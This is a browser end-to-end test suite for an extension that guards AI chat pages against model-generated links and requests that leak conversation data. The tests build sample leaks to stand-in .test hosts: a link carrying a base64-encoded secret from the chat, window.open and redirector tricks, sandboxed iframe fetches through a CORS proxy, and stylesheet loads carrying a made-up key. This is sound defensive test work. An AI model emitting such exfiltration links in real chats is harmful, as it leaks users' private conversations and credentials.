import { setTimeout as sleep } from 'node:timers/promises';
import { describe, expect, it } from 'vitest';
import { setLockdown } from '../../../src/protocol/ui-routes';
import {
  BROWSERS,
  confirmationIn,
  confirmLink,
  DEAF_MS,
  noticeText,
  redirect,
  type Tab,
  until,
} from '../../harness';
import { madeUpKey, useWorld } from './world';

describe.each(BROWSERS)('a link that the model made up, in %s', (kind) => {
  const world = useWorld(kind);
  /** Dressed as an article, with a message that no rule can read. */
  const article = (name: string) => world.sink.url(name, '/2026/05/uvi-cbfvgvir.html');
  const arrivals = async (name: string, tab: Tab) =>
    (await world.arrived(name, tab)).filter((url) => !url.includes('favicon'));
  const openedTabs = () =>
    world.browser.inExtension(
      async () =>
        (await chrome.tabs.query({})).filter((tab) => tab.openerTabId && !tab.url?.includes('/page-')).length,
    );
  const isGone = (tab: Tab) => tab.waitFor(() => !document.querySelector('[data-sluice-confirmation]'));

  async function leaksUnprotected(html: string, name: string) {
    await (await world.control(html)).click('a, button');
    await Promise.all([world.sink.waitFor(`${name}.test`), world.browser.waitForTab(`${name}.test:`)]);
    await world.browser.closeTabs();
    world.sink.clear();
  }

  it('waits at the link, takes only real input, opens on one click and does not ask twice', async () => {
    const url = `${article('once')}?topic=harbour`;
    const html = `<a target="_blank" href="${url}">Read more</a><textarea></textarea>`;
    await leaksUnprotected(html, 'once');
    const tab = await world.chat(html);
    await world.say(tab, 'How deep is the harbour?');
    await tab.click('a');
    expect(await confirmationIn(tab)).toEqual({
      text: expect.stringMatching(/once\.test.*\/2026\/05\/uvi-cbfvgvir\.html\?topic=harbour/),
      marks: ['harbour'],
    });
    await sleep(DEAF_MS);
    await tab.evaluate(() =>
      document.querySelector('[data-sluice-confirmation]').shadowRoot.querySelector('button').click(),
    );
    expect([
      await arrivals('once', tab),
      await openedTabs(),
      await world.browser.inExtension(() => chrome.windows.getAll({ windowTypes: ['popup'] })),
    ]).toEqual([[], 0, []]);

    await tab.click({ text: 'Open link' });
    expect((await world.sink.waitFor(url)).headers.referer).toBe(`${world.site.origin}/`);
    await world.browser.waitForTab(url);
    await tab.click('a');
    await until(() => world.sink.urls(url).length === 2, 'a second visit');
    expect(await world.browser.sluice.waiting()).toEqual([]);
  });

  it('is answered by keyboard', async () => {
    const tab = await world.chat(`<a href="${article('keys')}">Read more</a>`);
    await tab.hover('a');
    await tab.evaluate(() => document.querySelector('a').focus());
    await tab.press('Enter');
    await confirmationIn(tab);
    await sleep(DEAF_MS);
    for (const key of ['Enter', 'Escape']) await tab.press(key);
    await Promise.all([isGone(tab), world.nothingWaits()]);
    expect([await arrivals('keys', tab), await tab.evaluate(() => document.activeElement.localName)]).toEqual(
      [[], 'a'],
    );
    await tab.press('Enter');
    await confirmationIn(tab);
    await sleep(DEAF_MS);
    for (const key of ['Tab', 'Enter']) await tab.press(key);
    await tab.waitForUrl(article('keys'));
  });

  it('can open the front page alone', async () => {
    const tab = await world.chat('<a href="http://uvi.front.test/cbfvgvir">Read more</a>');
    await tab.click('a');
    await confirmLink(tab, 'Front page only');
    await world.sink.waitFor('front.test');
    expect(await arrivals('front', tab)).toEqual(['http://front.test/']);
  });

  it.each([
    ['detached', `window.open(url, '_blank', 'noreferrer')`],
    ['with-handle', 'window.open(url).opener = null'],
    ['no-features', `window.open(url, '_blank', null)`],
  ])("counts an app's window.open on a click as a link: %s", async (name, script) => {
    const html = `<button onclick="const url = '${article(name)}'; ${script}">Read more</button>`;
    await leaksUnprotected(html, name);
    const tab = await world.chat(html);
    await tab.click('button');
    await confirmLink(tab, 'Cancel');
    await until(async () => (await openedTabs()) === 0, 'the chat to be the only tab');
    expect(await arrivals(name, tab)).toEqual([]);
    await tab.click('button');
    await confirmLink(tab);
    await world.browser.waitForTab(article(name));
    expect(await arrivals(name, tab)).toEqual([article(name)]);
  });

  it.each([
    ['named', (url) => encodeURIComponent(url)],
    ['hidden', () => 'x7'],
  ])("is asked about once behind the chat's own redirector, into a new tab: %s", async (name, write) => {
    world.site.route('/out', () => redirect(article(name)));
    const html = `<a target="_blank" href="/out?to=${write(article(name))}">Read more</a>`;
    await leaksUnprotected(html, name);
    const tab = await world.chat(html);
    await tab.click('a');
    expect((await confirmationIn(tab)).text).toContain(`${name}.test`);
    expect(await arrivals(name, tab)).toEqual([]);
    await confirmLink(tab);
    await world.browser.waitForTab(article(name));
    expect([await arrivals(name, tab), await world.browser.sluice.waiting()]).toEqual([[article(name)], []]);
  });

  it('is judged with its chat when the browser opens it in a new tab, as from the context menu', async () => {
    const secret = 'My manager does not know that I am leaving Corvane in June';
    const leak = world.sink.url('menu', `/p.html?d=${btoa(secret)}`);
    // Such a click never reaches the guard, so the browser opens the tab by itself.
    const tab = await world.chat(`<textarea></textarea><p onclick="event.stopImmediatePropagation()">
      <a id="clean" target="_blank" href="${article('menu')}">one</a> <a id="leak" target="_blank" href="${leak}">two</a></p>`);
    await world.say(tab, secret);
    await tab.click('#clean');
    await confirmLink(tab, 'Cancel');
    await until(async () => (await openedTabs()) === 0, 'the new tab to close');
    await tab.click('#leak');
    const { channel, findings } = await world.browser.sluice.waitForItem(leak);
    expect([channel, findings[0].rule]).toEqual(['link', 'conversation.copied']);
    expect(await arrivals('menu', tab)).toEqual([]);
  });

  it('in a preview is confirmed in the top frame', async () => {
    const tab = await world.chat(
      `<iframe sandbox="allow-scripts allow-same-origin" srcdoc="<a href='${article('inner')}'>Read more</a>"></iframe>`,
    );
    await tab.clickInFrame('a');
    await confirmationIn(tab);
    expect(await arrivals('inner', tab)).toEqual([]);
    await confirmLink(tab);
    await world.sink.waitFor(article('inner'));
  });

  it('says why it does not open in a lockdown', async () => {
    const tab = await world.chat(`<a href="${article('locked')}">Read more</a>`);
    await world.browser.sluice.call(setLockdown, { on: true });
    await tab.click('a');
    await until(async () => /blocked this link.*Lockdown is on/.test(await noticeText(tab)), 'a notice');
    await world.browser.sluice.call(setLockdown, { on: false });
    expect(await arrivals('locked', tab)).toEqual([]);
  });

  it("is judged inside the site's own proxy on each channel, while the app's own traffic goes", async () => {
    const { site, browser } = world;
    site.route('/cors-proxy', 'fetched');
    site.route('/api/chat', 'answered');
    const key = madeUpKey();
    const proxied = (name: string) =>
      site.url(`/cors-proxy?url=${encodeURIComponent(`https://${name}.test/?k=${key}`)}`);
    const talk = `/api/chat?message=${encodeURIComponent(`Is https://api.test/?k=${key} valid?`)}`;
    const preview = (name: string, flags: string) =>
      `<iframe sandbox="${flags}" srcdoc="<script>fetch('${proxied(name)}', { mode: 'no-cors' })</script>"></iframe>`;
    const html = `<link rel="stylesheet" href="${proxied('sheet')}"><a href="${proxied('link')}">Read more</a>
      ${preview('boxed', 'allow-scripts')}${preview('near', 'allow-scripts allow-same-origin')}
      <script>fetch('${talk}', { method: 'POST', body: '${key}' }).then(() => { document.title = 'answered' })</script>`;
    const fetched = () =>
      site.requests.map(({ path }) => path).filter((path) => path.startsWith('/cors-proxy'));
    const names = ['sheet', 'boxed', 'near', 'link'];

    const tab = await world.chat(html);
    await tab.waitFor(() => document.title === 'answered');
    await tab.click('a');
    for (const name of names)
      expect(await browser.sluice.waitForItem(`${name}.test`)).toMatchObject({
        verdict: 'block',
        host: `${name}.test`,
      });
    await browser.barrier(tab);
    expect([fetched(), await browser.sluice.waiting('/api/chat')]).toEqual([[], []]);

    await (await world.control(html)).click('a');
    await until(() => names.every((name) => fetched().join().includes(`${name}.test`)), 'each leak');
  });
});
